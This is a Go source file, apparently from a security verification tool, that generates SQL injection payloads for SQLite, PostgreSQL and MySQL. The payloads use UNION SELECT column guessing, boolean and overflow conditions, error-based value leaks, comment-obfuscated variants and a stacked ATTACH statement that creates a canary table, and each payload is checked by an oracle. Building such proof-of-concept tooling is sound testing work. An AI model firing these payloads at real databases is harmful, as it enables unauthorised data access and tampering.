package payload

import (
	"cmp"
	"slices"
	"strings"

	"proofgate/internal/oracle"
)

func sqlClass() Class {
	return Class{
		Name: SQL, Title: "SQL injection", cwes: "89 564", rules: "S608 S610 S611 G201 G202",
		words: []string{"sql injection"}, sinks: []string{"sql"}, attacks: sqlAttacks,
	}
}

// maxColumns bounds the guesses at a SELECT *.
const maxColumns = 12

// failsUnless is 1 or an overflow, in SQLite, PostgreSQL and MySQL alike. It shows in a reply that has no rows.
const failsUnless = "(CASE WHEN {{CONDITION}} THEN 1 ELSE abs(-9223372036854775807-1) END)"

// sqlAttacks need no schema: the database computes a fresh value, or creates the canary.
func sqlAttacks(c Context) []Attack {
	n := nestingAfter(c.Before, "'\"`", false)
	if c.Before != "" {
		return sqlAttacksIn(n, c, columnCounts(c.Before))
	}
	few := []int{1, 2, 3, 4}
	return interleaved(sqlAttacksIn(nesting{quote: "'"}, c, few), sqlAttacksIn(nesting{}, c, few), sqlAttacksIn(nesting{quote: `"`}, c, few[:1]))
}

func sqlAttacksIn(n nesting, c Context, counts []int) []Attack {
	q, start := n.quote, cmp.Or(c.Ordinary, "1")
	if q == "" && strings.Trim(start, "0123456789") != "" && strings.ContainsAny(lastOf(c.Before), "=<>") {
		start = "1"
	}
	// within keeps the rest of the query, whose bound parameters a comment would drop.
	within := func(value string) string {
		if q == "" {
			return value
		}
		return start + q + "||" + value + "||" + q
	}
	union := func(columns int, value string) string {
		return start + q + n.closers + " UNION SELECT " + strings.Repeat(value+",", columns-1) + value + " -- "
	}
	tail := ""
	if q != "" {
		tail = " AND " + q + "a" + q + " LIKE " + q + "a"
	}
	// A condition of its own is worked out before any row is read, and so in an empty table too.
	texts := []string{
		union(counts[0], "{{EXPRESSION}}"), start + q + " AND " + failsUnless + "=1" + tail, within(failsUnless), within("({{EXPRESSION}})"),
	}
	for _, columns := range counts[1:] {
		texts = append(texts, union(columns, "{{EXPRESSION}}"))
	}
	texts = append(texts,
		start+q+" AND {{CONDITION}}"+tail, start+q+n.closers+" AND {{CONDITION}} -- ",
		// These put the value in an error's text, for SQLite, PostgreSQL and MySQL.
		within("json_extract(1,{{EXPRESSION}})"), within("CAST(chr(120)||({{EXPRESSION}}) AS int)"),
		within("extractvalue(1,concat(0x7e,{{EXPRESSION}}))"),
		// PostgreSQL wants a UNION's columns to have the query's types.
		union(counts[0], "CAST({{EXPRESSION}} AS text)"),
		strings.ReplaceAll(strings.TrimSuffix(union(counts[0], "{{EXPRESSION}}"), " -- "), " ", "/**/")+"--")
	// In any other statement, OR would change every row.
	if mentions(c.Before, "select") && !mentions(c.Before, "update ", "delete ") {
		texts = append(texts, start+q+" OR {{CONDITION}}"+tail, start+q+n.closers+" OR {{CONDITION}} -- ")
	}
	const attach = "; ATTACH '{{CANARY}}' AS canary; CREATE TABLE canary.t(a); -- "
	return append(judgedBy(oracle.ExpressionEvaluation, texts...),
		judgedBy(oracle.FilesystemMutation, start+q+n.closers+attach, start+cmp.Or(c.After, q)+attach)...)
}

func lastOf(text string) string {
	text = strings.TrimSpace(text)
	return text[max(0, len(text)-1):]
}

// columnCounts is how many columns the query selects, or the guesses at that.
func columnCounts(query string) []int {
	query = strings.ToLower(strings.Join(strings.Fields(query), " "))
	_, list, _ := strings.Cut(query, "select ")
	count := 1
	for i := range len(list) {
		switch {
		case list[i] != ',' && list[i] != '*' && !strings.HasPrefix(list[i:], " from "):
		case nestingAfter(list[:i], "'\"`", false) != nesting{}:
		case list[i] == ',':
			count++
		case list[i] == ' ':
			return []int{count}
		default:
			return guesses()
		}
	}
	if list == "" {
		return []int{1}
	}
	return guesses()
}

func guesses() (counts []int) {
	for count := 1; count <= maxColumns; count++ {
		counts = append(counts, count)
	}
	return counts
}

func interleaved(lists ...[]Attack) (all []Attack) {
	longest := slices.MaxFunc(lists, func(a, b []Attack) int { return len(a) - len(b) })
	for i := range longest {
		for _, list := range lists {
			if i < len(list) {
				all = append(all, list[i])
			}
		}
	}
	return all
}
